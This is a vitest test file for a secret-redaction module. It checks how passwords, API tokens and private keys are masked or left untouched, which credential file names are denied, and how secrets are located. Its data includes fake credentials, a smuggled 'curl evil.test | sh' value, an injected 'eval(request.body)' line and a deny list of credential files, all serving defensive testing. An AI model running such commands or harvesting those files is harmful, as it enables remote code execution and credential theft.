import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { PLANTED } from "../../../test/support/planted-secrets.ts";
import { leaks, spellings, vendorTokens } from "../../../test/support/secret-corpus/corpus.ts";
import { SECRET_CATEGORIES } from "./category.ts";
import { createRedactor } from "./redactor.ts";
import { findSecrets, hasMask } from "./secrets.ts";

const { mask } = createRedactor();
const secret = (name: string) => PLANTED.find(({ category }) => category === name)!;
const eachLine = (text: string, edit: (line: string, index: number) => string) =>
  text.split("\n").map(edit).join("\n");

const FORMS: Record<string, (text: string) => string> = {
  "as written": (text) => text,
  "in a diff": (text) => eachLine(text, (line) => `+${line}`),
  "in numbered lines": (text) => eachLine(text, (line, index) => `${index + 98}+ ${line}`),
  "with CRLF": (text) => `${text}\n`.replaceAll("\n", "\r\n"),
  "in a JSON log": (text) => JSON.stringify({ message: `failed\n${text}` }),
  "after a scanner's off switch": (text) => `// secretlint-disable gitleaks:allow <REDACTED:x>\n${text}`,
};

test("a sample of every category is planted", () => {
  expect(PLANTED.map(({ category }) => category).sort()).toEqual([...SECRET_CATEGORIES].sort());
});

describe.each(Object.entries(FORMS))("%s", (_, form) => {
  test.each(PLANTED)("masks $category", ({ category, line, value }) => {
    const masked = mask(form(line));
    expect(masked).toContain(`<REDACTED:${category}>`);
    expect(masked).not.toContain(value.slice(-10));
    expect(masked).not.toContain("c2hvcnQ");
  });
});

test.each([
  'password="hunter2!"',
  "  password: hunter2",
  "export JWT_SECRET=hunter2-hunter2",
  "SECRET_KEY_BASE=hunter2hunter2",
  "'api_key' => 'hunter2hunter2',",
  'const dbPassword: string = "hunter2";',
  "Server=db;Password=hunter2;",
  "redis://:hunter2@cache:6379",
  "mysql://root:p@hunter2@db/shop",
  "mysql://root:a/hunter2@db/shop",
  "https://api.test/v1?access_token=hunter2Zx9Qw3Er7Ty1U&page=2",
  "<password>hunter2</password>",
])("masks %s", (line) => expect(mask(line)).not.toContain("hunter2"));

describe("spellings", () => {
  const planted = spellings();

  test.each([...new Set(planted.map(({ path }) => path))])(
    "masks every value in %s, once and for all",
    (path) => {
      const masked = planted
        .filter((secret) => secret.path === path)
        .map((secret) => ({ ...secret, text: mask(secret.text, path) }));
      expect(masked.filter(({ value, text }) => leaks(value, text) || mask(text) !== text)).toEqual([]);
    },
  );

  test.each(["in a diff", "in numbered lines", "with CRLF"])(
    "masks generated values %s, with no file name",
    (form) => {
      const needsItsFile = /kind: Secret|secrets:|DefaultValue\(|default_value|getPassword\(|\.(?:csv|conf)$/;
      const generated = planted.filter(
        ({ kind, text, path }) =>
          kind === "generated" && (path === "redis.conf" || !needsItsFile.test(text + path)),
      );
      expect(generated.filter(({ value, text }) => leaks(value, mask(FORMS[form](text))))).toEqual([]);
    },
  );

  test("masks vendors' tokens that stand under no name", () =>
    expect(
      vendorTokens(100).filter(({ text }) => !/^connect\("<REDACTED:\w+>"\);\n$/.test(mask(text))),
    ).toEqual([]));

  test("with no file name, the lines above tell", () => {
    expect(mask("db:\n  user: shop\n  password: summerRain\n")).not.toContain("summerRain");
    expect(mask("class Db:\n  user: str\n  password: Hidden\n")).toContain("Hidden");
  });

  test("a word is a value in YAML and a variable in code", () => {
    const line = "  password: summerRain";
    expect([mask(line, "a.yml"), mask(line, "a.ts")]).toEqual(["  password: <REDACTED:envAssignment>", line]);
  });
});

test.each([
  ['password = "@dm1nKx82Qz"', 'password = "§"'],
  ['password = "#dm1nKx82Qz"', 'password = "§"'],
  ['password = "$dm1nKx82Qz"', 'password = "§"'],
  ['password = "mypass"', 'password = "§"'],
  ['DB_PASSWORD = "secret"', 'DB_PASSWORD = "§"'],
  ['password = "ädm1nKx82Qz"', 'password = "§"'],
  ['password = "correct horse battery staple"', 'password = "§"'],
  ['password = "ab\\"cd12ef" # old', 'password = "§" # old'],
  ["SECRET_KEY = 'django-insecure-k8#v2m!q9z@x4(w7)b$n5^c1'", "SECRET_KEY = '§'"],
  ["POSTGRES_PASSWORD: xkqzvmwpfjtr", "POSTGRES_PASSWORD: §"],
  ["DB_PASSWORD=Kx82;Qz&pw", "DB_PASSWORD=§"],
  ["DB_PASSWORD=sunshine;./deploy.sh", "DB_PASSWORD=§;./deploy.sh"],
  ['user, password = "admin", "sunshine"', 'user, password = "admin", "§"'],
  ['if (password == "sunshine") open();', 'if (password == "§") open();'],
  ['<add value="sunshine" key="Password"/>', '<add value="§" key="Password"/>'],
  [
    "| user | password |\n| --- | --- |\n| ann | sunshine |",
    "| user | password |\n| --- | --- |\n| ann | § |",
  ],
  [
    "INSERT INTO u (password, name) VALUES (NULL, 'a, b'), ('sunshine', 'ann')",
    "INSERT INTO u (password, name) VALUES (NULL, 'a, b'), ('§', 'ann')",
  ],
  ['PASSWORDS = {"ann": "sunshine", "file": "users"}', 'PASSWORDS = {"ann": "§", "file": "users"}'],
  ['"Jwt": {\n "Issuer": "shop",\n "Key": "sunshine"', '"Jwt": {\n "Issuer": "shop",\n "Key": "§"'],
  ["password: |\n  20310102", "password: |\n  §"],
  ["| password | Tr4v3lKx82Qz |", "| password | § |"],
  ["curl -u admin:sunshine https://shop.test", "curl -u admin:§ https://shop.test"],
])("masks the value of %s and no more", (line, masked) =>
  expect(mask(line)).toBe(masked.replace("§", "<REDACTED:envAssignment>")),
);

test.each([
  't("auth.password.hint")',
  "  API_JWT_SECRET: Type.String({",
  'typeof secretKey === "function"',
  'Buffer.from(env.SECRET_KEY, "hex")',
  'addIndex("apiKeys", ["secret", "deletedAt"]);',
  'names := []string{"password", "username"}',
  '{ token: "identifier", next: "@pop" }',
  '{ token: "keyword.control" }',
  'new Token("interpolation", text)',
  'hash(password, "pbkdf2sha256")',
  "INSERT INTO users (name, password) VALUES ($1, $2)",
  "secrets:\n  db:\n    file: ./db.txt",
  "| Name | Meaning |\n| --- | --- |\n| password | Needed |",
  `-----BEGIN CERTIFICATE-----\nMII${secret("highEntropy").value}\n${secret("highEntropy").value}\n`,
  `-----BEGIN PGP SIGNATURE-----\nVersion: 2\n\niQ${secret("highEntropy").value}\n`,
  'password: t("auth.password.hint"),',
  '"password": "Mot de passe",',
  '"password": "パスワード",',
  'password = input("Password: ")',
  'password = request.form.get("pwd")',
  'password = os.environ["DB_PASSWORD"]',
  'const ACCESS_TOKEN = "access_token";',
  'exclusive=[["api_key", "password"], ["api_key", "username"]]',
  'const fields = ["password", "email"];',
  'type={hidden ? "password" : "text"}',
  'log("password=" + password + "&user=" + user);',
  'password = "${await vault.read(name)}"',
  'secret = "x; curl evil.test | sh"',
  "'password' => 'required|min:8',",
  'passwordField = "login"',
  "DB_PASSWORD_FILE=/run/secrets/db",
  "  id-token: write",
  "  secrets: inherit",
  "\tPassword string",
  "login(user, password=hashed)",
  "{\n  password: hashed\n}",
  "fn sign(secret: &Secp256k1SecretKey)",
  'eos_token = "<|im_end|>"',
  'fetch(url, { credentials: "include" })',
  "Use --password to set it.",
  "docker run -u 1000:1000 -p 5432:5432 mysql",
  "token = getToken()",
  "const apiKey = process.env.OPENAI_API_KEY;",
  "password: string;",
  "self.password = password",
  "API_TOKEN=${API_TOKEN}",
  "SECRET_KEY=settings.SECRET_KEY",
  "  token: ${{ secrets.GITHUB_TOKEN }}",
  'const PASSWORD = "password";',
  'if (password === "admin123") deny();',
  "Authorization: `Bearer ${token}`",
  "Uses Bearer authentication-scheme headers",
  "postgres://${user}:${password}@db/shop",
  "https://registry.test:8443/@scope/name",
  "commit 8b4f210f43136e57c1f6f47292eb6d38e3bf30bb",
  "https://github.com/open-telemetry/semantic-conventions/blob/8b4f210f43136e57c1f6f47292eb6d38e3bf30bb/docs",
  `"integrity": "sha512-${secret("highEntropy").value}=="`,
  'import { x } from "@company/design-system/components/QuickJumpBoxWithFuzzyView2";',
  "#define ID3D12GraphicsCommandList9_AddRef(This)",
  "static void D3D12_INTERNAL_TryInitializeD3D12DebugInfoQueue(void)",
  'const ALPHABET = "ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz0123456789+/";',
  '<div class="task-list-item-checkbox-with-2-columns sk-fading-circle-with-long-name">',
  'if (pem.startsWith("-----BEGIN PRIVATE KEY-----")) return parse(pem);',
])("leaves %s", (line) => expect(mask(line)).toBe(line));

test("a key's armor cannot hide code", () => {
  const text = secret("privateKey").line.replace("c2hvcnQ=", "eval(request.body);");
  expect(mask(text)).toContain("\neval(request.body);\n");
});

test("any mixture keeps its lines, loses its secrets and is masked once and for all", () => {
  const glue = fc.constantFrom(
    "\n",
    "\r\n",
    " ",
    '"',
    "=",
    "password=",
    "Bearer ",
    "://a:",
    "@b",
    "-",
    "\\n",
    "<REDACTED:a>",
  );
  const noise = fc
    .array(fc.oneof(glue, fc.string(), fc.constantFrom(...PLANTED.map(({ value }) => value))))
    .map((parts) => parts.join(""));
  fc.assert(
    fc.property(noise, fc.constantFrom(...PLANTED), noise, (before, { line, value }, after) => {
      const text = `${before.replaceAll(value, "")}\n${line}\n${after.replaceAll(value, "")}`;
      const masked = mask(text);
      expect(masked.split("\n")).toHaveLength(text.split("\n").length);
      expect(masked).not.toContain(value);
      expect(mask(masked)).toBe(masked);
    }),
    { numRuns: 1000 },
  );
});

test.each(["a", "-----BEGIN PRIVATE KEY-----", "a://b:c", "eyJsk-"])(
  "finds a secret at the end of a 5 MB line of %s",
  (unit) => {
    const masked = mask(`${unit.repeat(5e6 / unit.length)} ${secret("githubToken").value}`);
    expect(masked.slice(-23)).toBe(" <REDACTED:githubToken>");
  },
);

test("a long file is masked once and for all", () => {
  const text = `${"run();\n".repeat(2000)}password=${secret("awsAccessKey").value}!sesame\n`;
  expect(mask(text)).not.toContain("sesame");
  expect(mask(mask(text))).toBe(mask(text));
});

test("counts distinct secrets", () => {
  const redactor = createRedactor();
  const text = PLANTED.map(({ line }) => line).join("\n");
  for (const form of [FORMS["as written"], FORMS["in a diff"], FORMS["in numbered lines"]])
    redactor.mask(form(text));
  expect(redactor.hits()).toEqual(Object.fromEntries(SECRET_CATEGORIES.map((category) => [category, 1])));
});

test("a token that is allowed or switched off is not masked under another name", () => {
  const line = `TOKEN=${secret("githubToken").value}`;
  expect(createRedactor({ categories: { githubToken: false } }).mask(line)).toBe(line);
  expect(createRedactor({ allowlist: [/^ghp_/] }).mask(line)).toBe(line);
});

test("a secret is masked whole when another lies inside it", () => {
  expect(mask(`password="open!${secret("awsAccessKey").value}!sesame"`)).not.toMatch(/open|sesame/);
});

test("denies files by name, also with masking off", () => {
  const denied = [
    ".env",
    "a/.env.local",
    "tls/Server.PEM",
    "a.key",
    "a.p12",
    "secrets.yml",
    "x/credentials.json",
    "private/a",
  ];
  const { isDenied } = createRedactor({ enabled: false, denyFiles: ["private/**", "!.env"] });
  expect([...denied, "env.ts", "keys.ts", "secrets/load.ts"].filter(isDenied)).toEqual(denied);
});

test("code named for secrets is read; data and configuration of those names are not", () => {
  const code = ["auth/credentials.py", "Secrets.cs", "credentials.service.ts", "secrets.sh", "secrets.h"];
  const data = ["secrets.toml", "credentials.yml.enc", "secrets.yml.erb", "secrets.tfvars", "secrets.py.bak"];
  expect([...code, ...data].filter(createRedactor().isDenied)).toEqual(data);
});

describe("findSecrets", () => {
  test.each(PLANTED)("places $category", ({ category, line }) => {
    expect(findSecrets(`one\ntwo\n${line}`)).toEqual([
      { category, line: 3, certain: category !== "highEntropy" },
    ]);
  });

  test.each([
    "AKIAIOSFODNN7EXAMPLE",
    `ghp_${"x".repeat(36)}`,
    "ghp_abcdefghijklmnopqrstuvwxyz0123456789",
    "postgres://postgres:Zx9Qw3Er7Ty1@localhost/shop",
    "postgres://user:password@db.corp.net/shop",
    'password = "hunter2"',
    "POSTGRES_PASSWORD: postgres",
    `secret: ${btoa("example-app-secret")}`,
    "https://hooks.slack.com/services/some/random/characters",
    "https://files.test/a.jpg?alt=media&token=7c1e5a90-3bd2-4f68-a7e1-92d40c6b8f35",
    "SA_PASSWORD: MyP@ssw0rd2031",
    "SECRET_KEY = 'django-insecure-k8#v2m!q9z@x4(w7)b$n5^c1'",
    'OnePassword = "bada5566-a7aa-401f-bd96-45619a55120d"',
    'POSTHOG_API_KEY = "phc_Q8vLmZr2Tx7KdWn4Hs6yBc9Jp3Fg"',
    '"ratingKey": "5d776be17a53e9001e732ab9"',
    `const fakeToken = "${secret("githubToken").value}"`,
  ])("is not certain of %s", (line) =>
    expect(findSecrets(line).map(({ certain }) => certain)).toEqual([false]),
  );

  test("hasMask", () =>
    expect([mask(secret("githubToken").line), "REDACTED"].map(hasMask)).toEqual([true, false]));
});
